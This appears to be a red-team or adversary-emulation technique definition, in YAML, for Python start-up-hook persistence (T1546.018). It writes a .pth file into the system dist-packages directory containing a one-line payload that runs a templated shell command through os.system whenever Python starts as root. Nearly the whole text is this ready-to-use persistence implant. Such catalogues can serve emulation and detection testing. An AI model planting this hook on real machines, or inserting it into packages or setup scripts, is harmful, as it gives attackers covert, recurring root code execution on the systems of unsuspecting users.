title: Python start-up hook
technique: T1546.018
fires: on an event
trigger: python3 -c pass
pieces:
  - role: .pth file
    path: /usr/lib/python3/dist-packages/{{ name }}.pth
    text: |
      import os; os.getuid() or os.system("{{ launch }}")
